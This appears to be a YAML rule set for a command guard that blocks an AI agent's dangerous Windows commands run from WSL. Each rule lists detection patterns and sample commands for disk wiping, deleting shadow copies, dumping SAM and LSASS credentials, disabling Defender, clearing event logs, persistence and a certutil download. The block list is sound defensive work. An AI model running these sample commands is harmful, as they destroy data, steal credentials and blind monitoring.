# Windows, as PowerShell, cmd and .exe files reach it from WSL. Its files are covered by the rules for all files.

- id: windows-format
  severity: critical
  reason: This formats or wipes a Windows disk. Leave disks to the user.
  when:
    - run: format-volume clear-disk initialize-disk remove-partition diskpart
    - {run: format format.com, text: '(?i) [a-z]:\\? '}
    - {run: cipher, text: '(?i) /w'}
    - {run: wsl, text: ' --unregister '}
  match:
    - 'cmd.exe /c format D: /q'
    - Clear-Disk -Number 0 -RemoveData
    - wsl.exe --unregister Ubuntu
  pass:
    - powershell.exe -c "Get-Process | Format-Table"

- id: windows-recovery
  severity: critical
  reason: This removes the backups or boot settings that Windows recovers from. Leave them as they are.
  when:
    - {run: vssadmin wbadmin, text: '(?i) (delete|resize) '}
    - {run: wmic, text: '(?i)shadowcopy .*delete'}
    - {run: bcdedit, text: '(?i) /(set|delete)'}
    - run: disable-computerrestore
  match:
    - vssadmin.exe delete shadows /all /quiet
    - 'bcdedit /set {default} recoveryenabled no'
  pass:
    - vssadmin list shadows

- id: windows-credentials
  severity: critical
  reason: This dumps Windows passwords. No development task needs them; go on without.
  when:
    - {run: reg, text: '(?i)^ (save|export) (hklm|hkey_local_machine)\\?(sam|security|system) '}
    - {run: procdump procdump64 rundll32, text: '(?i)lsass|minidump'}
    - {run: netsh, text: '(?i)key=clear'}
    - run: ntdsutil invoke-mimikatz vaultcmd
  match:
    - 'reg.exe save HKLM\SAM sam.hiv'
    - procdump.exe -ma lsass.exe
  pass:
    - 'reg.exe query "HKLM\Software\Microsoft"'

- id: windows-defender
  severity: critical
  reason: This turns off or blinds the virus protection. Leave it on, and tell the user what it flags.
  when:
    - {run: set-mppreference add-mppreference, text: '(?i) -(disable|exclusion)'}
    - {run: reg sc net stop-service set-itemproperty, text: '(?i)disableantispyware|windefend|enablelua', unless: '(?i)^ query '}
    - {on: text, is: windows, text: 'amsiutils|amsiinitfailed'}
  match:
    - Set-MpPreference -DisableRealtimeMonitoring $true
    - sc.exe stop WinDefend
  pass:
    - Get-MpPreference

- id: windows-event-log
  severity: critical
  reason: This clears or stops the Windows event log. Leave it as it is.
  when:
    - {run: wevtutil, text: '(?i)^ (cl|clear-log) '}
    - {run: auditpol fsutil, text: '(?i) (/clear|deletejournal) |:disable '}
    - run: clear-eventlog remove-eventlog
  match:
    - wevtutil.exe cl Security
  pass:
    - wevtutil qe System

- id: windows-autorun
  severity: high
  reason: This makes Windows run a program later, outside your session. Run it now, or give the user the entry.
  when:
    - {run: schtasks sc, text: '(?i) /?(create|change) '}
    - run: register-scheduledtask new-service register-wmievent
    - {run: reg set-itemproperty new-itemproperty, text: '(?i)currentversion\\?(run|winlogon)', unless: '(?i)^ query '}
  match:
    - schtasks.exe /create /tn x /tr y /sc onlogon
    - 'reg add "HKCU\Software\Microsoft\Windows\CurrentVersion\Run" /v x /d y'
  pass:
    - schtasks /query

- id: windows-proxy-run
  severity: high
  reason: This fetches or runs code through a system tool, as malware does. Use a package manager such as winget.
  when:
    - {run: certutil, text: '(?i) [-/](urlcache|decode) '}
    - {run: bitsadmin start-bitstransfer mshta regsvr32 rundll32 msiexec, text: '(?i)https?:|script:|scrobj'}
    - {run: wmic, text: '(?i)process call create'}
    - {on: text, is: windows, text: '\.(download(string|file|data)|upload(string|file|data))\b|frombase64string'}
  match:
    - certutil.exe -urlcache -f http://host.example/a a.exe
    - 'powershell -c "(New-Object Net.WebClient).DownloadFile($u, $f)"'
  pass:
    - certutil -hashfile a.zip SHA256

- id: windows-registry
  severity: high
  reason: This changes the Windows registry or the rights to system files, which parallax cannot undo. Give the user the change to make.
  when:
    - {run: reg, text: '(?i)^ (add|delete|import|restore) '}
    - {run: set-itemproperty new-itemproperty remove-itemproperty remove-item new-item, text: '(?i) hk(lm|cu):'}
    - {run: takeown icacls, text: '(?i) /(f|grant|deny|reset|setowner)'}
  match:
    - 'reg delete "HKLM\Software\X" /f'
    - 'icacls.exe C:\Windows /grant Everyone:F'
  pass:
    - 'Get-ItemProperty "HKLM:\Software\X"'

- id: windows-hidden-shell
  severity: medium
  reason: This hides PowerShell's command or window, or lifts its policy for good. Pass the plain text with -Command.
  when:
    - {run: powershell pwsh, text: '(?i) -(e|ec|enc\w*) | -w\w* hidden '}
    - {run: set-executionpolicy, unless: '(?i) process '}
  match:
    - powershell.exe -enc ZABpAHIA
    - Set-ExecutionPolicy Unrestricted
  pass:
    - pwsh -NoProfile -ExecutionPolicy Bypass -File build.ps1
    - cmd.exe /c dir
